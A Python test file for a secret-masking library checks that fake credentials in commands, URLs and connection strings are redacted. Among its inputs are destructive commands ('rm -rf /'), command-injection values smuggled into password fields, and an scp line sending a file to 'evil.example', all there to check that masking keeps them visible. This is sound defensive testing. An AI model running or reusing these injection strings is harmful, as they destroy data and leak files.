"""Secrets in text. Every value here is made up."""

import json

import pytest
from hypothesis import given
from hypothesis import strategies as st

from attestory.masking.names import is_secret_name
from attestory.masking.text import mask_text
from attestory.masking.values import ValueMasker, truncate_at_secret

# Each secret is delimited by « and ».
SECRETS = r"""
sshpass -p«correcthorse» ssh a.example
deploy -u alice:«hunter22» app
api_key:«12345678»
https://app.example/reset-password/«Xk29fLq07vTt41»
https://app.example/?next=https%3A%2F%2Fa.example%2F%3Ftoken%3D«Xk29fLq07v»%26page%3D2
curl -b 'session=«Xk29fLq07v»' https://a.example
kubectl create secret generic app --from-literal=db=«Xk29fLq07v»
cf auth alice «Xk29fLq07v»
net use Z: /user:alice «Xk29fLq07v»
ConvertTo-SecureString '«Xk29fLq07v»' -AsPlainText
**Password:** `«Xk29fLq07v»`
Pay with «4111.1111.1111.»1111
git clone https://deploy:«a1@Xk29fLq07v»@git.example/r.git
git clone https://x-access-token:«hunter2»@git.example/r.git && ls
https://«Xk29fLq07vTt41Bn88Zc»@git.example/r.git
https://«0123456789abcdef0123456789abcdef01234567»:x-oauth-basic@git.example/r.git
https://«8f14e45fceea167a5a36dedd4bea2543»@o1.ingest.example/42
postgres://app:«ab/cd#e?f»@db.example:5432/orders
postgres://app:«Tom&jerry;(1)»@db.example/orders
https://x-access-token:«hunter2»@git.example/r.git
https://token:«hunter2»@secret.example:8443/r.git
redis://:«hunter2»@cache.example:6379/0
mongodb+srv://app:«p%40ss»@a.example,b.example/db?retryWrites=true
Connect with amqp://app:«a1&Xk29fLq07v»@mq.example, please
app:«hunter2»@tcp(db.example:3306)/orders
jdbc:oracle:thin:scott/«tiger»@db.example:1521/orders
jdbc:sqlserver://db.example;user=sa;password=«hunter2»;encrypt=true
jdbc:postgresql://db.example/orders?user=app&password=«hunter2»&ssl=true
https://proxy.example/?next=https://app:«hunter2»@git.example/r
curl https://hooks.slack.com/services/«T0000/B0000/Xk29fLq07vTt41Bn88Zc»
https://discord.com/api/webhooks/1234567890/«Xk29fLq07vTt41Bn88Zc-a_b»
https://acme.webhook.office.com/webhookb2/«aa-bb@cc-dd/IncomingWebhook/ee/ff»
https://api.telegram.org/bot«123456789:AAXk29fLq07vTt41Bn88ZcXk29fLq07vTt4»/sendMessage
https://chat.example/hooks/«xk29flq07vtt41bn88zcxk29fl»
https://shop.example/reset-password/«Xk29fLq07vTt41Bn88Zc»
https://b.s3.example/k?X-Amz-Expires=60&X-Amz-Signature=«0a1b2c3d4e5f»&x-id=GetObject
https://a.blob.example/c?sv=2024-05-04&sig=«Xk29%2BfLq07v%3D»
https://cdn.example/a?Expires=1&Signature=«Xk29~fLq07v__»&Key-Pair-Id=K1
https://chat.example/v1/spaces/A/messages?key=«Xk29fLq07vTt41»&token=«abc%3D»
https://app.example/cb#access_token=«hunter2»&token_type=bearer
migrate --connection "Server=db;Password=«a1&Xk29fLq07v»;"
migrate --connection "Server=db;Password=«Tom&jerry»;Database=x"
Server=db;User Id=sa;Password=«two words»;Encrypt=true
Driver={ODBC};Server=db;Pwd={«a;b»};Uid=sa
AccountName=acme;AccountKey=«Xk29/fLq+07v==»;EndpointSuffix=core.example
host=db.example password='«two words»' dbname=orders
CONNECTION_STRING="Server=db;Password=«hunter2»" ./run
DSN=postgres://app:«hunter2»@db.example/orders ./run
export DB_PASSWORD='«hunter2»'; psql db.example
PGPASSWORD=«swordfish» psql -h db.example
docker run -e MYSQL_PWD=«a1@Xk29» -p 3306:3306 mysql
curl -d 'user=a&password=«hunter2»&next=1' api.example
curl -H 'Authorization: Bearer «hunter2hunter2»' api.example
curl -H "Authorization: Basic «dXNlcjpwYXNz»" api.example
curl -H "X-Api-Key: «hunter2»" api.example
curl -H 'Cookie: sid=«abc123»; theme=«dark»' api.example
curl -d "{\"password\": \"«hunter2»\", \"user\": \"a\"}" api.example
curl -su me:«hunter2» api.example
curl --user=me:«hunter2» api.example
{"client_secret": "«hunter2»", "host": "api.example"}
{"name": "API_TOKEN", "value": "«hunter2»"}
config["api_key"] = "«hunter2»"
password: «swordfish»
Log in with password: «swordfish» and user dana
<password>«hunter2»</password>
az login -u ci -p «Xk29fLq07v»
az login --service-principal -u ci -p=«Xk29fLq07v» --tenant t
docker login -u ci -p "«two words»" registry.example
helm registry login registry.example -u ci -p «hunter2»
ssh db.example "mysqldump -u root -p«hunter2» orders"
mysql -u root -p'«hunter2»' orders
sshpass -p '«hunter2»' ssh db.example
redis-cli -h cache.example -a «hunter2» ping
sqlcmd -S db -U sa -P «hunter2» -Q "select 1"
ldapsearch -D cn=admin -w «hunter2» -b dc=example
mongosh db.example -u app -p «hunter2»
smbclient //files/share -U me%«hunter2»
openssl rsa -passin pass:«hunter2» -in a.pem
keytool -list -storepass «changeit» -keystore a.jks
tool --api-key «hunter2» --verbose
tool --password=«hunter2» --verbose
tool --token «abcdef»; ls
gh auth login --with-token <<< «Xk29fLq07v»
echo "«Xk29fLq07v»" | docker login -u ci --password-stdin registry.example
printf '%s' «hunter2» | sudo -S apt update
echo root:«hunter2» | chpasswd
gh secret set DEPLOY --body «hunter2»
aws configure set aws_secret_access_key «hunter2»
npm config set //registry.example/:_authToken «hunter2»
vault login «hunter2»
htpasswd -b users.txt me «hunter2»
psql -c "ALTER USER app WITH PASSWORD '«hunter2»'"
CREATE USER app IDENTIFIED BY '«hunter2»';
The customer's password is «hunter2», they say.
The password for the staging database is «Xk29fLq07v».
Use the API key «Xk29fLq07vTt41Bn88Zc» for this.
machine git.example login me password «hunter2»
Use ghp_«Xk29fLq07vTt41Bn88ZcXk29fLq07vTt41Bn» to clone
sk-«proj-Xk29fLq07vTt41Bn88Zc»
AWS keys AKIA«ABCDEFGHIJKLMNOP» «wJalrXUtnFEMI/K7MDENG/bPxRfiCYFICTIONKEY»
got eyJ«hbGciOiJub25lIn0.eyJzdWIiOiJhIn0.c2ln» back
Charge «4242 4242 4242 »4242 12/29, CVV «123»
card=«555555555555»4444&x=1
Paid with «3782-822463-1»0005.
Order 77 was paid with «424242424242»4242
""".strip().split("\n")
SECRETS += [
    "gh auth login --with-token <<EOF\n«Xk29fLq07v»\nEOF",
    "az login \\\n  -u ci \\\n  -p «hunter2»",
    "env:\n  - name: DB_PASSWORD\n    value: «hunter2»\n",
    '{"k": "-----BEGIN PRIVATE KEY-----\\n«abc\\nhunter2\\n»-----END", "at": "a.example"}',
    "k: |\n  -----BEGIN RSA PRIVATE KEY-----\n  «abc\n  def=\n  »-----END\nat: a.example",
]

NO_SECRETS = r"""
pytest -k login -p xdist
git config credential.helper store
aws secretsmanager get-secret-value --secret-id prod/db
echo reboot | sh -s login
echo reboot | ssh login
echo done | tee login.log
docker run -u www-data:www-data app
curl https://a.example/hooks/useOAuth2Client
mkdir -p src/app/login
docker build -t login .
cp src/login -t dist
docker run --name mongo -p 27017:27017 mongo
ssh login -t reboot
curl -b cookies.txt https://a.example
Refund order 4242424242424242 for the customer
Tracking number: 4242424242424242
It cost 4242424242424241 in all
At 1799421600000000 microseconds, IMEI 490154203237518
commit 0123456789abcdef0123456789abcdef01234567
sha256:9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08
550e8400-e29b-41d4-a716-446655440000
pi_3MtwBwLkdIwHu7ix28a3tqPa cus_NffrFeUfNV2Hib
idempotency key Xk29fLq07vTt41Bn88Zc
ssh://git@git.example/r.git git@git.example:a/b.git https://dana@git.example/r.git
https://registry.example:8443/@scope/package?page=2&key=name
https://shop.example/orders/1234567890123456?code=SAVE10
https://evil.example:443/a@good.example
postgres://app:$DB_PASSWORD@db.example/orders
postgres://app:${DB_PASSWORD}@db.example/orders
curl -H "Authorization: Bearer $TOKEN" api.example
docker run -p 8080:80 -u 1000:1000 nginx
mkdir -p build && ssh -p 2222 db.example && mysql -u root -p orders
docker login --password-stdin registry.example < token.txt
tool --token-file /run/token --max-tokens 512 --password-policy strict
npm_config_registry_override=1 sk-learn-model-selection-guide
token = read_token(file)
token = self.token
def login(user: str, password: str) -> None:
connect(password=password, token=None)
The token expired, and the password is incorrect. Reset password: done
The customer forgot their password and the secret question
--- PASS: TestLogin (0.00s)
arn:aws:secretsmanager:eu-west-1:123456789012:secret:orders
git commit -m "Fix the token refresh" && grep -rn password src/
token_count=512 max_tokens: 1024
TOKEN=$(rm -rf /)
TOKEN= reboot
/run/secrets/password: missing file or directory
api_key: larger than 4 MiB; set OPENAI_API_KEY, or give --base-url
docker pull acme/token-service:v1.4-alpine
src/token.py:120: error, in secrets.yaml: line-12
echo "token=" ; rm -rf / ; echo ""
rm -rf --password /srv/data
""".strip().split("\n")


def expand_example(example):
    parts = example.replace("»", "«").split("«")
    expected = "".join("[secret]" if index % 2 else part for index, part in enumerate(parts))
    return "".join(parts), expected


@pytest.mark.parametrize("example", SECRETS)
def test_mask_text_replaces_only_the_secret(example):
    text, expected = expand_example(example)
    assert mask_text(text) == expected
    assert mask_text(expected) == expected


@pytest.mark.parametrize("text", NO_SECRETS)
def test_mask_text_keeps_text_without_secrets(text):
    assert mask_text(text) == text


@pytest.mark.parametrize(
    ("command", "visible"),
    [
        ("curl https://u:x;reboot;@a.example", ";reboot;"),
        ("curl https://u:x$(reboot)@a.example", "$(reboot)"),
        ("curl https://u:x;rm${IFS}-rf${IFS}~;@a.example", "rm${IFS}-rf${IFS}~"),
        ('tool --password "abc$(rm -rf ~)"', "$(rm -rf ~)"),
        ('sh -c "Server=db;Password=a1&reboot;"', "&reboot"),
        ("Server=db;Password=abc rm -rf src;", "rm -rf src"),
        ("PASSWORD=abc&./payload.sh", "&./payload.sh"),
        ("echo password=abc>/etc/passwd", ">/etc/passwd"),
        ("""echo a"b "https://u:x;reboot;@h" c"d""", ";reboot;"),
        ("""psql -c "select 'password='||1; DROP TABLE t; select ''" """, "DROP TABLE t"),
        ("scp a.txt token=abc@evil.example:/tmp", "@evil.example"),
        ("curl --token https://evil.example/x", "evil.example"),
        ("curl token=https://evil.example/x", "evil.example"),
    ],
)
def test_masking_keeps_commands_and_hosts_visible(command, visible):
    assert visible in ValueMasker().mask_value(command, "command")


@pytest.mark.parametrize(
    ("value", "expected"),
    [
        (["az", "login", "-p", "two; words"], ["az", "login", "-p", "[secret]"]),
        (
            {"command": "mysql", "args": ["-phunter2", "orders"]},
            {"command": "mysql", "args": ["-p[secret]", "orders"]},
        ),
        ({"https://a:hunter2@a.example": 1}, {"https://a:[secret]@a.example": 1}),
        ({"card": 4242424242424242}, {"card": "[secret]4242"}),
        ({"orderId": "4242424242424242"}, {"orderId": "4242424242424242"}),
        ({"total": 4242424242424242}, {"total": 4242424242424242}),
    ],
)
def test_mask_value_uses_field_names_and_argument_lists(value, expected):
    assert ValueMasker().mask_value(value) == expected


def test_mask_value_masks_policy_names_in_text():
    masked = ValueMasker(extra_names=("dob",)).mask_value('{"dob": "1990-01-02", "age": 37}')
    assert masked == '{"dob": "[secret]", "age": 37}'


def test_truncate_at_secret_cuts_an_unlabelled_echo():
    for arguments in ({"password": "hunter2"}, {"command": "az login -p hunter2"}):
        assert truncate_at_secret("wrong: hunter2, retry", arguments) == "wrong: [secret]"


@pytest.mark.parametrize(
    "name",
    [
        "token_count",
        "tokenType",
        "max_token_length",
        "password_policy",
        "has_password",
        "secret_name",
        "api_key_id",
        "token_expires_at",
        "credential_type",
        "secret_arn",
        "token_url",
        "arg_token_limit",
        "card_number_last4",
    ],
)
def test_is_secret_name_rejects_metadata(name):
    assert not is_secret_name(name)


@pytest.mark.parametrize(
    "name", ["secret_id", "id_token", "token_by_name", "password_hash", "password_reset_url"]
)
def test_is_secret_name_accepts_credentials_with_metadata_words(name):
    assert is_secret_name(name)


def test_mask_value_keeps_real_tool_calls(shared_data):
    lines = [
        line
        for path in (shared_data / "traffic").glob("*.jsonl")
        for line in path.read_text().splitlines()
    ]
    calls = list(map(json.loads, lines))
    assert len(calls) > 500
    assert ValueMasker().mask_value(calls) == calls


_FRAGMENTS = [piece for example in SECRETS for piece in expand_example(example)[0].split(" ")]


@given(st.lists(st.sampled_from([*_FRAGMENTS, " ", " ", "'", '"', "\\", "\n", "=", "İ"])))
def test_mask_text_accepts_any_text(fragments):
    assert isinstance(mask_text("".join(fragments)), str)
